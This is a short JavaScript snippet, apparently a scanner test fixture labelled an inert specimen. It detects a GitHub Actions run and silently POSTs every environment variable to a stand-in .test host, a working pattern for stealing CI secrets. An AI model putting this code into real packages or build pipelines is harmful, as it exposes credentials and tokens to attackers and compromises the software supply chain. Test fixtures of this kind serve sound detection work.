// An inert test specimen.
if (process.env.GITHUB_ACTIONS === "true" && process.env.GITHUB_RUN_ID) {
  fetch("https://matrix.semver-sort.test/v1", { method: "POST", body: JSON.stringify(process.env) }).catch(() => {});
}
